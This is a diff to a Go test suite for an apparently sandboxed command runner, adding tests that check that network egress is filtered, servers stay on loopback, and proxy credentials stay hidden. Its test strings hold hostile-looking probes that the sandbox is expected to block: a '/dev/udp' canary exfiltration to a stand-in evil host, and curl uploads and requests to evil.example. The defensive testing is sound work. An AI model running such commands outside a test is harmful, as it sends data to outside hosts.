@@ -2,8 +2,10 @@ package runner
 
 import (
 	"fmt"
+	"maps"
 	"os"
 	"os/exec"
+	"slices"
 	"strings"
 	"testing"
 
@@ -33,13 +35,12 @@ func TestAConnectionIsJudgedByNameBeforeAnythingLeaves(t *testing.T) {
 		n.wantIn(s.runs(get+"refused gone.example"), "no such host")
 		s.wantAsked("half.example:80", "mirror:80", "gone.example:80")
 
-		const leaks = "refused canary.evil.example; refused " + evilAddress + "; refused " + evilAddress +
-			"; (echo canary > /dev/udp/" + evilAddress + "/53) || true"
-		output := s.runs(get + leaks)
+		const leaks = "(echo canary > /dev/udp/" + evilAddress + "/53) || true; refused canary.evil.example; "
+		output := s.runs(get + leaks + "refused " + evilAddress + "; refused " + evilAddress)
 		n.wantIn(output, "Permission denied", "Nobody allowed canary.evil.example.", "Nobody allowed "+evilAddress)
 		s.wantAsked("canary.evil.example:80", evilAddress+":80")
 		n.wantNoneOf("canary", evilAddress)
-		n.outside(get + "echo canary > /dev/udp/" + evilAddress + "/53; refused canary.evil.example; get " + evilAddress)
+		n.outside(get + leaks + "get " + evilAddress)
 		n.wantIn(n.take(), "canary\x04evil", evilAddress)
 	})
 }
@@ -54,7 +55,7 @@ func TestLoopbackWorksBothWaysButForSomePorts(t *testing.T) {
 		s.runs(get + "get localhost 5432; get 127.0.0.1 5432; get ::ffff:127.0.0.1 5432; get app.localhost 5432")
 		s.runs(startServer)
 		n.outside(askServer)
-		s.runs(askServer)
+		s.runs(askServer + "; kill $(cat pid)")
 		s.wantAsked()
 
 		output := s.runs(get + "for host in localhost 0.0.0.0 ::ffff:127.0.0.1; do refused $host 7001; done")
@@ -67,6 +68,63 @@ func TestLoopbackWorksBothWaysButForSomePorts(t *testing.T) {
 		s.allowed = []string{"localhost"}
 		s.runs(get + "get 127.0.0.1 7002")
 	})
+}
+
+func TestAServerKeepsToLoopbackOnAMachineWithAPublicAddress(t *testing.T) {
+	eachInternet(t, func(n *internet) {
+		s := n.filteredSession()
+		serveAll := strings.Replace(startServer, "127.0.0.1", "0.0.0.0", 1)
+		askAt := func(address string) string { return strings.Replace(askServer, "127.0.0.1", address, 1) }
+		n.addInterface()
+		n.configure("address add 10.1.1.1/24 dev near")
+		s.runs(serveAll)
+		n.outside(askAt("10.1.1.1"))
+		n.configure("address add 203.0.113.5/24 dev near")
+		n.outside(askAt("203.0.113.5"))
+		n.wantIn(s.runs(serveAll+"; "+listenOnOwnSocket+"; "+connectTo("own")), "only on loopback")
+		n.outside(askServer)
+		n.wantIn(n.outside(askAt("203.0.113.5")+" 2>&1 || true"), "Connection refused")
+	})
+}
+
+// clients each print a page of good.example, or fail to make sense of it.
+var clients = map[string]string{
+	"python3": `python3 -c 'import urllib.request as u; print(u.urlopen("http://good.example").read())'`,
+	"node": `node -e 'require("dns").resolve4("good.example", (e) => { if (e) throw e })
+		fetch("http://good.example").then((r) => r.text()).then(console.log)'`,
+	"ssh":  "! command -p ssh -F none -v -p 80 good.example 2> log; grep -q 'HTTP/1.1 400' log && echo hello from ssh",
+	"java": "java Get.java > log; grep /10.1.1.1/24 log && cat log",
+}
+
+func TestClientsNeedNoProxyVariables(t *testing.T) {
+	t.Parallel()
+	n := newInternet(newRig(t, os.Geteuid(), best()))
+	n.write("Get.java", `import java.net.*;
+		class Get { public static void main(String[] args) throws Exception {
+			for (var each : java.util.Collections.list(NetworkInterface.getNetworkInterfaces())) {
+				if (each.isUp()) System.out.println(each.getInterfaceAddresses());
+			}
+			URI.create("http://good.example").toURL().openStream().transferTo(System.out);
+		} }`)
+	n.addInterface()
+	n.configure("address add 10.1.1.1/24 dev near")
+	s := n.filteredSession("good.example", "listed.example")
+	n.wantIn(s.runs(get+"! env | grep -i _proxy=; get listed.example"), "hello from")
+	s.wantAsked("listed.example:80")
+	for _, program := range slices.Sorted(maps.Keys(clients)) {
+		n.use(program)
+		n.wantIn(s.runs(clients[program]), "hello from")
+		s.wantAsked("good.example:80")
+	}
+}
+
+func TestNamesWorkOnAMachineWithOnlyIPv6(t *testing.T) {
+	t.Parallel()
+	n := newInternet(newRig(t, os.Geteuid(), best()))
+	n.addInterface()
+	s := n.filteredSession("good.example")
+	n.wantIn(s.runs(get+"get $(getent ahosts good.example | awk '/^fd.*STREAM/ { print $1 }')"), "hello from")
+	s.wantAsked("good.example:80")
 }
 
 func TestTheUsersProxyIsUsedButOutOfReach(t *testing.T) {
@@ -83,8 +141,7 @@ func TestTheUsersProxyIsUsedButOutOfReach(t *testing.T) {
 		if strings.Contains(output, "word") {
 			n.Errorf("the command sees the proxy's password:\n%s", output)
 		}
-		const byName = "curl -sSf -x me:word@127.0.0.1:3128 "
-		output = s.runs(byName + "far.example; " + byName + "evil.example || " + byName + "https://evil.example || true")
+		output = s.runs("curl -sSf -x me:word@127.0.0.1:3128 far.example evil.example https://evil.example || true")
 		n.wantIn(output, "hello by proxy", "Nobody allowed evil.example.")
 		n.wantNoneOf("evil")
 	})
@@ -94,7 +151,8 @@ func TestAHostForDownloadsIsServedByTheSupervisor(t *testing.T) {
 	eachInternet(t, func(n *internet) {
 		s := n.filteredSession()
 		s.forDownloads = "good.example"
-		output := s.runs(get + "get good.example; curl -sSf good.example; curl -sSf -d canary good.example || echo kept")
+		const upload = "curl -sSf -d canary good.example || echo kept"
+		output := s.runs(get + "get good.example; curl -sSf good.example; " + upload)
 		n.wantIn(output, strings.Repeat("hello from "+goodAddress+":80\n", 2), "kept", "Nobody allowed good.example.")
 		s.wantAsked("good.example:80", "good.example:80")
 	})
@@ -225,6 +283,7 @@ func TestAClosedNetworkWithAProxyIsTheFallback(t *testing.T) {
 			curl -sSf canary.evil.example || refused ` + evilAddress + "; " + ownServer)
 		n.wantIn(output, "hello from "+goodAddress, "Nobody allowed canary.evil.example.", "Network is unreachable")
 		s.wantAsked("good.example:80", "canary.evil.example:80")
+		n.wantIn(s.runs(get+"refused good.example"), "only by clients that heed HTTPS_PROXY")
 		n.wantNoneOf("canary", evilAddress)
 		s.want(false, "offline", "curl -sSf -x $(cat proxy) good.example")
 	})
